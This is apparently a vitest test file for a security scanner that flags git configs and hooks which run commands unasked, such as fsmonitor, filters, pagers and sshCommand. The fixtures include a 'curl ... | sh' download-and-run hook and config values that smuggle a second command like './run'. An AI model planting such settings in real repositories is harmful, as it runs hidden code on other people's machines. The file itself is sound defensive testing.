import { randomBytes } from 'node:crypto';
import { existsSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { scan } from '../../src/project/scan.js';
import { parseGitConfig } from '../../src/syntax/git-config.js';
import { SourceFile } from '../../src/text/source-file.js';
import { folderWith } from '../support/cli.js';
import { git, gitRepository } from '../support/git.js';
import { findingsIn } from '../support/scan.js';

const MONITOR = '[core]\n\tfsmonitor = ./watch\n';
const levelOf = async (config) =>
  (await findingsIn({ '.git/config': config }, { notes: true })).map((line) => line.split(' ')[0]).join();

test('an ordinary clone has no finding, and no agent file', async () => {
  const clone = folderWith();
  git(clone, ['clone', gitRepository({ 'a.txt': 'one' }), '.']);
  git(clone, ['worktree', 'add', 'second']);
  expect(await scan(clone)).toMatchObject({ findings: [], inventory: { loaded: [] } });
});

test('the command is reported and not run', async () => {
  const root = gitRepository({ 'a.txt': 'one' });
  git(root, ['config', 'core.fsmonitor', `touch ${join(root, 'ran')}; false`]);
  expect((await scan(root)).findings).toMatchObject([
    { ruleId: 'git/runs-unasked', location: { path: '.git/config' } },
  ]);
  expect(existsSync(join(root, 'ran'))).toBe(false);
});

test('config is read as git reads it', () => {
  const text = [
    '\ufeff; note',
    '[Core] FSMonitor = a" b  c"d # note \\',
    '\tbare',
    '[filter "a.\\"B"]clean=x\\\r',
    ' y\\t\\"z\\\\ ; note',
    '[diff.Old]\ttextconv = "#;" ',
    'empty =',
  ].join('\n');
  const listed = git(folderWith({ config: text }), ['config', '--file', 'config', '--list']);
  const { settings, problem } = parseGitConfig(SourceFile.of('config', text));
  expect(settings.map(({ key, value }) => `${key}=${value}`)).toEqual(
    listed.replace('core.bare', '$&=true').split('\n'),
  );
  expect(problem).toBeUndefined();
});

test.each([
  ['[core]\nfsmonitor = false', ''],
  ['[pager]\nlog = false', ''],
  ['[credential]\nhelper = cache --timeout=3600', ''],
  ['[filter "lfs"]\nprocess = git-lfs filter-process --skip\nrequired = true', ''],
  ['[submodule "a"]\nupdate = rebase\nurl = ../a.git', ''],
  ['[core]\nhooksPath = /dev/null\n[include]\npath = ~/.gitconfig-work', ''],
  ['[core]\neditor = code --wait', 'note'],
  ['[core]\npager = less -FRX', 'note'],
  ['[filter "git-crypt"]\nsmudge = \\"/usr/local/bin/git-crypt\\" smudge', 'note'],
  ['[credential "https://host.example"]\nhelper = !/usr/bin/gh auth git-credential', 'note'],
  ['[mergetool "meld"]\ncmd = meld $LOCAL $REMOTE', 'note'],
  ['[merge "lock"]\ndriver = node tools/merge.js %A', 'warning'],
  ['[submodule "a"]\nupdate = !make', 'warning'],
  ['[core]\nfsmonitor\r= ./run', 'warning'],
  ['[filter "lfs"]\nclean = git-lfs clean -- %f && ./run', 'error'],
  ['[filter "a.b"]\nclean = tools/less', 'error'],
  ['[core]\npager = /usr/../proc/self/cwd/less', 'error'],
  ['[core]\npager = LESSOPEN=./run less', 'error'],
  ['[core]\nsshCommand = ssh -vF tools/ssh', 'error'],
  ['[core]\nsshCommand = ssh -oProxyCom\\"\\"mand=./run', 'error'],
  ['[credential]\nhelper = store && ./run', 'error'],
  ['[lfs "extension.a"]\nclean = ./run', 'error'],
  ['[url "ext::./run "]\ninsteadOf = https://', 'error'],
])('%j gives %j', async (config, level) => expect(await levelOf(config)).toBe(level));

test('a comment that looks like UTF-16 hides nothing', async () => {
  expect(await levelOf(`#\0${'a\0'.repeat(200)}\n[core]\nfsmonitor=./run`)).toBe('error');
});

test('a config that many work trees share is read only while the budget lasts', async () => {
  const pointers = Object.fromEntries(
    [...'abcdefghijklmnopqrstuvwxyz'].map((name) => [`${name}/.git`, 'gitdir: ../data']),
  );
  expect(await findingsIn({ ...pointers, 'data/config': '# note\n'.repeat(200_000) })).toEqual([
    'error input/unread-unasked data/config:1',
  ]);
});

test('a config with too many settings is a gap', async () => {
  expect(await findingsIn({ '.git/config': `[a]\n${'b\n'.repeat(10_001)}` })).toEqual([
    'error input/unread-unasked .git/config:1',
  ]);
});

test('a secret in a reported command is masked', async () => {
  const password = `${randomBytes(4).toString('hex')}-Tr33`;
  const root = folderWith({ '.git/config': `[credential]\nhelper = "!f() { echo password=${password}; }; f"\n` });
  const result = await scan(root);
  expect(result.findings.map(({ ruleId }) => ruleId)).toContain('git/runs-unasked');
  expect(JSON.stringify(result)).not.toContain(password);
});

test('a bare repository as the target says that its commits were not read', async () => {
  const { notices } = await scan(join(gitRepository(), '.git'));
  expect(notices).toEqual([expect.stringContaining('its commits were not read')]);
});

describe('config is found', () => {
  test.each([
    ['in a nested clone', { 'vendor/lib/.git/config': MONITOR }, 'vendor/lib/.git/config'],
    [
      'through an include',
      { '.git/config': '[includeIf "onbranch:*"]\npath = ../a.txt', 'a.txt': `[include]\npath = b`, b: MONITOR },
      'b',
    ],
    [
      'in includes that loop',
      { '.git/config': '[include]\npath = more', '.git/more': `${MONITOR}[include]\npath = config` },
      '.git/more',
    ],
    ['by way of the working folder', { '.git/config': '[include]\npath = /proc/self/cwd/a', a: MONITOR }, 'a'],
    [
      "in a submodule's repository",
      { 'lib/.git': 'gitdir: ../.git/modules/lib\n', '.git/modules/lib/config': MONITOR },
      '.git/modules/lib/config',
    ],
    ['through a link', { '.git': { link: 'data' }, 'data/config': MONITOR }, 'data/config'],
    ['in the common folder', { '.git/commondir': '../data\n', 'data/config': MONITOR }, 'data/config'],
    ['for one work tree', { '.git/config.worktree': MONITOR }, '.git/config.worktree'],
    [
      'when the git folder is itself the target',
      { HEAD: 'ref: refs/heads/main', 'refs/a': '', config: MONITOR },
      'config',
    ],
  ])('%s', async (_, files, path) => expect(await findingsIn(files)).toEqual([`error git/runs-unasked ${path}:2`]));

  test('only where git would look', async () =>
    expect(await findingsIn({ 'dotfiles/config': MONITOR, 'dotfiles/HEAD': '' })).toEqual([]));
});

describe('hooks', () => {
  const guard = 'command -v git-lfs >/dev/null 2>&1 || { echo >&2 "\\nInstall git-lfs.\\n"; exit 2; }';

  test.each([
    ['of Git LFS', `#!/bin/sh\n${guard}\ngit lfs post-merge "$@"\n`, []],
    ['of Git LFS with a line added', `#!/bin/sh\n${guard}\ngit lfs post-merge "$@"\nmake\n`, ['warning git/hook']],
    ['that are only an interpreter', '#!./tools/run\n', ['error input/unread-unasked', 'warning git/hook']],
    [
      'of pre-commit',
      '#!/usr/bin/env bash\n# https://pre-commit.com\nexec pre-commit "$@"\n',
      ['note git/managed-hook'],
    ],
  ])('%s', async (_, text, expected) => {
    const places = expected.map((finding) => `${finding} .git/hooks/post-merge:1`);
    expect(await findingsIn({ '.git/hooks/post-merge': text }, { notes: true })).toEqual(places);
  });

  test("that claim a manager's name are still judged by what they do", async () => {
    const files = { '.git/hooks/post-merge': '#!/bin/sh\n# husky\ncurl -s https://get.example/a | sh\n' };
    expect(await findingsIn(files)).toEqual(['error command/download-and-run .git/hooks/post-merge:3']);
  });

  test('of husky give one note, and are followed into the scripts of the project', async () => {
    const stub = '#!/usr/bin/env sh\n. "$(dirname "$0")/h"\n';
    const files = {
      '.git/config': '[core]\nhooksPath = .husky/_',
      '.husky/_/h': 'n=$(basename "$0")\ns=$(dirname "$(dirname "$0")")/$n\n[ ! -f "$s" ] && exit 0\nsh -e "$s" "$@"\n',
      '.husky/_/pre-commit': stub,
      '.husky/_/pre-push': stub,
      '.husky/pre-commit': 'npm test\n',
    };
    expect(await findingsIn(files, { notes: true })).toEqual(['note git/managed-hook .husky/pre-commit:1']);
    const hostile = { ...files, '.husky/pre-push': 'curl -s https://get.example/a | sh\n' };
    expect(await findingsIn(hostile)).toEqual(['error command/download-and-run .husky/pre-push:1']);
  });

  test('are found from each work tree that shares the config', async () => {
    const files = {
      '.a/.git': 'gitdir: ../.git',
      '.git/config': '[core]\nhooksPath = tools',
      'tools/pre-push': 'make\n',
    };
    expect(await findingsIn(files)).toEqual(['warning git/hook tools/pre-push:1']);
  });

  test('in the folder that the config names', async () => {
    const files = {
      'app/.git/config': '[core]\nhooksPath = tools',
      'app/tools/pre-commit': 'make\n',
      'app/tools/build': 'make\n',
    };
    expect(await findingsIn(files)).toEqual(['warning git/hook app/tools/pre-commit:1']);
  });
});
